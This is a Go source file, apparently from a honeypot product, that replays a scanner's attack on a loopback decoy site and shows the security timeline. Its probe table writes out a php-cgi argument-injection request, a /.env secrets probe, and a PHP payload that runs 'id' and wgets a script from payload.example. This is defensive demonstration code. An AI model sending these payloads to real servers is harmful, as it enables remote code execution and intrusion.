package demo

import (
	"context"
	"errors"
	"fmt"
	"slices"
	"time"

	"kipper/controller/common/evidence"
	"kipper/controller/recorder/display"
	"kipper/controller/recorder/store"
	"kipper/patches"
)

const phpCGI = "POST /index.php?%ADd+allow_url_include%3d1+%ADd+auto_prepend_file%3dphp://input"

// scan is what a scanner does, each step on a new connection. The download reaches only the decoy's fake network.
var scan = []struct {
	says string
	patches.Probe
}{
	{
		"1. A scanner asks for a file of secrets, which the site does not have. These are false, and this source's alone:",
		patches.Probe{Request: "GET /.env", Unfixed: patches.Answer{Status: 200, Holds: "DB_PASSWORD="}},
	},
	{
		"2. It checks for a flaw in php-cgi. Real PHP, in a decoy, gives the right answer:",
		patches.Probe{Request: phpCGI, Body: `<?php echo md5("check");`, Unfixed: patches.Answer{Status: 200, Holds: "0ba4439ee9a46d9d9f14c60f88f45f87"}},
	},
	{
		"3. So it comes back with what it really wanted:",
		patches.Probe{
			Request: phpCGI, Body: `<?php system("id; wget -q -O /tmp/x http://payload.example/x.sh");`,
			Unfixed: patches.Answer{Status: 200, Holds: "uid="},
		},
	},
}

func (t teller) tellOfTraps(ctx context.Context, options Options) error {
	kind, err := kindOf(options)
	if err != nil {
		return err
	}
	if kind.Modules.Own == "" {
		t.say("Starting %s on loopback, with Kipper's traps built in.", options.Server)
	} else {
		t.say("Starting %s on loopback as Debian ships it, with Kipper's module.", options.Server)
		options.Variants = append(slices.Clone(options.Variants), withModule)
	}
	options.Settings = append(slices.Clone(options.Settings), "decoys.warm = 1")
	site, err := Start(ctx, options)
	if err != nil {
		return err
	}
	defer site.Close()
	for _, step := range scan {
		result, err := site.Target(true).Send(step.Probe)
		if err == nil && !result.Is(step.Unfixed) {
			err = fmt.Errorf("%q got status %d, and not a decoy's answer", step.Request, result.Status)
		}
		if err != nil {
			return err
		}
		t.say("%s", step.says)
		t.quote(">", []byte(step.Request+"\n"+step.Body), 2)
		t.quote("<", result.Raw, 1)
		t.quote("<", result.Body, 10)
	}
	story, err := site.awaitDownload(ctx)
	if err != nil {
		return err
	}
	t.say("4. The security team sees it all in one timeline:\n")
	display.Timeline(t, story.Events...)
	return nil
}

func (d *Demo) awaitDownload(ctx context.Context) (story store.Story, err error) {
	records, err := store.Read(d.Config.Database())
	if err != nil {
		return story, err
	}
	defer records.Close()
	ctx, cancel := context.WithTimeoutCause(ctx, 10*time.Second, errors.New("the scan's download was not recorded"))
	defer cancel()
	err = d.await(ctx, func() (bool, error) {
		found, err := store.List(d.Config.Database(), store.Filter{Newest: 1})
		if len(found) == 1 {
			story, err = records.Story(found[0].ID)
		}
		return slices.ContainsFunc(story.Events, func(event evidence.Event) bool { return event.Kind == evidence.KindSent }), err
	})
	return story, err
}
